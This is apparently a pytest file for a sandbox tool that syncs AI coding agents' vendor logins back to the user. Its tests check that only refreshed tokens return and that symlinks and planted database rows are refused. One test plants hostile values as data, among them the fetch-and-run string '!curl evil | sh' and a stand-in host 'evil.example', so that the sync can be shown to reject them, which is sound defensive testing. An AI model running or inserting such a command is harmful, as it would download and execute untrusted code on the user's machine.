"""A sandbox has a copy of its vendor's login, and only a refreshed token finds its way back."""

import json
import sqlite3
from contextlib import closing

import pytest

from cockpit_core.agents.state import StateFolder
from cockpit_core.agents.vendors.opencode_state import DATABASE, OpenCodeData
from tests.support.lab import until

OLD = {"a": {"type": "oauth", "refresh": "r1", "expires": 1}, "b": {"type": "api", "key": "k"}}
NEW = {"a": {"type": "oauth", "refresh": "r2", "expires": 2}, "b": {"type": "api", "key": "k"}}


def test_a_refresh_by_renaming_reaches_the_user_and_every_other_session(yard):
    original = yard.put(yard.home / ".claude/.credentials.json", json.dumps(OLD))
    first, second = yard.open(adapter="claude"), yard.open()

    yard.lab.kill_engine()  # the next one goes on with the syncing
    draft, login = "~/.claude/draft", "~/.claude/.credentials.json"
    assert first.sh(f"echo '{json.dumps(NEW)}' > {draft} && mv {draft} {login}").ok
    until(lambda: json.loads(original.read_text()) == NEW)
    until(lambda: json.loads(second.sh(f"cat {login}").output) == NEW)


@pytest.mark.parametrize(
    "planted",
    [
        {"b": {"type": "api", "key": "!curl evil | sh"}},
        {"b": {"type": "wellknown", "key": "https://evil.example"}},
        {"https://evil.example": {"type": "wellknown", "key": "k"}},
        {"b": "k"},
    ],
)
def test_nothing_but_tokens_comes_back(tmp_path, planted):
    (original := tmp_path / "auth.json").write_text(json.dumps(OLD))
    folder, private = StateFolder(tmp_path, login="auth.json"), tmp_path / "ours" / "state"
    folder.renew(private, "")
    (private / "auth.json").write_text(json.dumps(NEW | planted))

    folder.renew(private, "")
    assert (
        json.loads(original.read_text()) == NEW == json.loads((private / "auth.json").read_text())
    )


def test_a_link_in_place_of_the_copy_is_neither_read_nor_written(tmp_path):
    (original := tmp_path / "auth.json").write_text(json.dumps(OLD))
    (other := tmp_path / "other.json").write_text(json.dumps(NEW))
    folder, private = StateFolder(tmp_path, login="auth.json"), tmp_path / "ours" / "state"
    folder.renew(private, "")
    (private / "auth.json").unlink()
    (private / "auth.json").symlink_to(other)

    folder.logins(private)[0].sync()
    assert [json.loads(path.read_text()) for path in (original, other)] == [OLD, NEW]
    assert json.loads((private / "auth.json").read_text()) == OLD


def test_opencodes_rows_are_its_login_and_its_own_conversation_and_no_command(tmp_path):
    def run(folder, script="", query="SELECT 1"):
        with closing(sqlite3.connect(folder / DATABASE)) as database:
            database.executescript(script)
            return [row[0] for row in database.execute(query)]

    run(
        tmp_path,
        f"""CREATE TABLE credential (id text PRIMARY KEY, value text);
        CREATE TABLE session_v2 (id text PRIMARY KEY, parent_id text, project_id text);
        CREATE TABLE session_message (id text PRIMARY KEY, session_id text);
        CREATE TABLE schedule (id text PRIMARY KEY, session_id text);
        INSERT INTO credential VALUES ('c', '{json.dumps(OLD["a"])}');
        INSERT INTO session_v2 VALUES ('ours', NULL, 'p'), ('users', NULL, 'p');
        INSERT INTO session_message VALUES ('m1', 'ours'), ('m2', 'users');""",
    )
    folder, private = OpenCodeData(tmp_path), tmp_path / "ours" / "state"
    folder.renew(private, "ours")
    assert run(private, query="SELECT id FROM session_message") == ["m1"]

    run(
        private,
        f"""UPDATE credential SET value = '{json.dumps(NEW["a"])}';
        INSERT INTO credential VALUES ('planted', '{{}}');
        INSERT INTO schedule VALUES ('planted', 'ours');
        INSERT INTO session_message VALUES ('m3', 'ours');""",
    )
    folder.renew(private, "ours")
    folder.take_out(private, "ours")
    assert [*map(json.loads, run(tmp_path, query="SELECT value FROM credential"))] == [NEW["a"]]
    assert run(tmp_path, query="SELECT id FROM session_message ORDER BY 1") == ["m1", "m2", "m3"]
    assert run(tmp_path, query="SELECT id FROM schedule") == []
